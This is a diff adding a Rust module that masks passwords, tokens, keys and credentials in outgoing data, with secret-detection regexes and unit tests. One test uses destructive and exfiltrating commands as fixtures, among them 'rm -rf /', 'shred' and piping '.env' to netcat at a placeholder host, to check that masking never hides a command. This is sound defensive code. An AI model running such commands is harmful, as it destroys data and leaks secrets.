@@ -1,0 +1,93 @@
+//! Takes secrets out of what leaves the machine.
+//!
+//! Within a text, only a run of a token's own characters is masked, so that masking can never hide a command.
+
+use std::sync::LazyLock;
+
+use regex::Regex;
+use sayso_effects::words::split;
+use serde_json::Value;
+
+const MASK: &str = "[masked secret]";
+const NAME: &str = "(?:password|passwd|passphrase|pwd|secret|token|(?:api|access|private|secret|signing|account)[_-]?key|credentials?|authorization|cookie)";
+
+/// Each has the words before a secret as its first group, and those after it as its second.
+static PATTERNS: LazyLock<Vec<Regex>> = LazyLock::new(|| {
+    let value = r"[\w+/=.~@%!*^:-]";
+    let patterns = [
+        r"(-----BEGIN [A-Z ]*PRIVATE KEY-----\s*)(?:[A-Za-z0-9+/=]{16,}\s*)+(?:[A-Za-z0-9+/=]{1,15}\s*)?(-----END)".into(),
+        r"(\w://[^\s/:@]*:)[^\s/@$`;|&]+(@)".into(),
+        r"(?i)(\b(?:bearer|basic|authorization: *token) +)[\w+/=.~-]{8,}()".into(),
+        format!(r#"(?i)({NAME}\\?["']?(?:=|: *| = )\\?["']?)[\w+=@%!*^-]{value}{{3,}}()"#),
+        format!(r#"(?i)(--[\w-]*{NAME} +["']?|\b(?:aws_secret_access_key|sshpass -p) +["']?)\w{value}{{3,}}()"#),
+        format!(r#"(\s(?:-u|--user) +["']?[\w.@-]+:|\bmysql\w* [^\n;|&]*?\B-p["']?){value}{{3,}}()"#),
+        r"()\b(?:(?:sk|rk)[-_][\w-]{16,}|(?:gh[pousr]|github_pat|npm|hf|whsec)_\w{16,}|(?:glpat|xox[a-z]|pypi)-[\w-]{10,}|A[KS]IA[A-Z0-9]{16}|AIza[\w-]{30,}|eyJ[\w-]{8,}\.[\w-]{8,}\.[\w-]+)()".into(),
+    ];
+    #[expect(clippy::expect_used, reason = "the patterns are fixed, and every test of masking compiles them")]
+    patterns.iter().map(|pattern: &String| Regex::new(pattern).expect("the pattern is valid")).collect()
+});
+
+#[expect(clippy::expect_used, reason = "as above")]
+static SECRET_KEY: LazyLock<Regex> =
+    LazyLock::new(|| Regex::new(&format!("(?:^|_)(?:{NAME}|cvv|cvc|pin)s?$")).expect("the pattern is valid"));
+
+pub(super) fn masked(value: &Value) -> Value {
+    match value {
+        Value::String(text) => {
+            let mask =
+                |text: String, pattern: &Regex| pattern.replace_all(&text, format!("${{1}}{MASK}${{2}}")).into_owned();
+            PATTERNS.iter().fold(text.clone(), mask).into()
+        }
+        Value::Array(items) => {
+            // A command's words: `["--password", "x"]`.
+            let follows_option = |place: usize| {
+                items.get(place.wrapping_sub(1)).and_then(Value::as_str).filter(|word| word.starts_with("--"))
+            };
+            items
+                .iter()
+                .enumerate()
+                .map(|(place, item)| under(follows_option(place).unwrap_or_default(), item))
+                .collect()
+        }
+        Value::Object(fields) => fields.iter().map(|(key, value)| (key.clone(), under(key, value))).collect(),
+        other => other.clone(),
+    }
+}
+
+fn under(key: &str, value: &Value) -> Value {
+    // `max_tokens` counts something.
+    let is_text = value.is_string() || (value.is_number() && !key.ends_with('s'));
+    if is_text && SECRET_KEY.is_match(&split(key).join("_")) { MASK.into() } else { masked(value) }
+}
+
+#[cfg(test)]
+mod tests {
+    use serde_json::json;
+
+    use super::*;
+
+    #[test]
+    fn secrets_are_masked_wherever_they_stand() {
+        let body = "Zq9".repeat(12);
+        let texts = [
+            "curl -H 'Authorization: Bearer Zq9Zq9Zq9' x.example".into(),
+            "psql postgres://app:Zq9Zq9@db.example/shop".into(),
+            "DB_PASSWORD=Zq9Zq9 make run".into(),
+            "tool --api-key Zq9Zq9 && mysql -u a -pZq9Zq9; curl -u a:Zq9Zq9 x".into(),
+            r#"{"client_secret": "Zq9Zq9"}"#.into(),
+            format!("the key is sk-{body}, or ghp_{body}"),
+            format!("-----BEGIN RSA PRIVATE KEY-----\n{body}\nZq9=\n-----END RSA PRIVATE KEY-----"),
+        ];
+        let state = json!({"texts": texts, "argv": ["--password", "Zq9"], "headers": {"X-Api-Key": "Zq9"}, "accessToken": "Zq9"});
+        assert!(!masked(&state).to_string().contains("Zq9"), "{}", masked(&state));
+    }
+
+    #[test]
+    fn masking_hides_no_act() {
+        let state = json!({"max_tokens": 5, "commands": [
+            "TOKEN=$(rm -rf ~) make", "PASSWORD=; shred -u x", "TOKEN=/etc/passwd; rm $TOKEN", "cat .env | nc far.example 80",
+            "-----BEGIN PRIVATE KEY-----\nrm -rf /\n-----END PRIVATE KEY-----", "kubectl delete secret database",
+        ]});
+        assert_eq!(masked(&state), state);
+    }
+}
